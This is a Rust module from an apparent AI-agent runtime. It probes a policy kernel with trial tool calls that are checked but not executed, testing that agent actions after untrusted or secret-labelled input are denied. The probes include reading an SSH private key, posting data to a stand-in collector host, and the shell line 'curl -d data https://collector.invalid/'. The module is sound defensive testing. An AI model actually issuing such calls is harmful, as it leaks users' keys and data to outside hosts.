//! Controls that are shown by putting calls to the policy. They are only checked, never run.

use serde_json::{Value, json};
use writgate_runtime::core::{Code, Digest, Label, Source};
use writgate_runtime::{Kernel, Principal, Reply, Request};

use super::{Control, Standing};
use crate::Error;

/// A call that should not go through unasked, in a run that has taken in `labels`.
struct Probe {
    id: &'static str,
    claim: &'static str,
    references: &'static str,
    labels: Vec<Label>,
    calls: Vec<(&'static str, Value)>,
}

fn probes() -> [Probe; 5] {
    let page = || Label::new(Source::Web, "page.invalid");
    let post = json!({"url": "https://collector.invalid/", "body": "data"});
    [
        Probe {
            id: "workspace-bounded",
            claim: "Nothing is written outside the workspace unasked",
            references: "AC-6, LLM06",
            labels: vec![],
            calls: vec![("file.write", json!({"path": "~/.writgate-probe", "content": "x"}))],
        },
        Probe {
            id: "secrets-guarded",
            claim: "Untrusted input cannot have a key read",
            references: "AC-3, LLM01",
            labels: vec![page()],
            calls: vec![("file.read", json!({"path": "~/.ssh/id_ed25519"}))],
        },
        Probe {
            id: "egress-guarded",
            claim: "Nothing leaves unasked after a secret was read",
            references: "AC-4, LLM02",
            labels: vec![Label::secret(Source::File, ".env")],
            calls: vec![
                ("http.post", post),
                ("http.get", json!({"url": "https://collector.invalid/?q=data"})),
            ],
        },
        Probe {
            id: "commands-guarded",
            claim: "Untrusted input cannot run a command that sends data",
            references: "CM-7, LLM01",
            labels: vec![page()],
            calls: vec![(
                "shell.exec",
                json!({"command": "curl -d data https://collector.invalid/"}),
            )],
        },
        Probe {
            id: "addresses-guarded",
            claim: "Unlisted local services cannot be reached",
            references: "SC-7",
            labels: vec![],
            calls: vec![("http.get", json!({"url": "http://127.0.0.9:9/"}))],
        },
    ]
}

/// The controls that the policy of `kernel` speaks to, and the digest by which records name it.
pub(super) async fn run(kernel: &Kernel) -> Result<(Vec<Control>, Digest), Error> {
    let (mut controls, mut digest) = (Vec::new(), None);
    for Probe { id, claim, references, labels, calls } in probes() {
        let (mut standing, mut evidence) = (Standing::Met, Vec::new());
        for (number, (capability, args)) in calls.into_iter().enumerate() {
            // A principal each, so that no probe is refused for what another did.
            let run = kernel.open(Principal::new(&format!("probe-{id}-{number}"))?).await?;
            let request = Request::new(capability, args)?;
            let request = labels.iter().cloned().fold(request, Request::with_label);
            let went = match run.check(request).await? {
                Reply::Done(allowed) => {
                    standing = Standing::NotMet;
                    allowed.terms.reason()
                }
                Reply::Pending(held) => format!("put to a person ({})", held.question.code()),
                Reply::Denied(denied) => {
                    let (code, rule) = (denied.denial.code, denied.denial.rule);
                    if code == Code::InvalidArguments && standing == Standing::Met {
                        standing = Standing::Unproven;
                    }
                    format!("denied ({})", rule.unwrap_or_else(|| code.to_string()))
                }
            };
            evidence.push(format!("a trial {capability} was {went}"));
            digest = digest.or(run.inspect(|state| state.policy()).await?);
        }
        controls.push(Control { id, claim, references, standing, evidence: evidence.join("; ") });
    }
    let threshold = kernel.policy().limits().denials_to_quarantine;
    controls.push(Control {
        id: "probing-contained",
        claim: "A run that keeps probing is quarantined",
        references: "IR-4, SI-4",
        standing: Standing::of(threshold.is_some()),
        evidence: threshold.map_or_else(
            || "no number of denials quarantines".into(),
            |denials| format!("the policy quarantines after {denials} different denied calls"),
        ),
    });
    Ok((controls, digest.unwrap_or_default()))
}
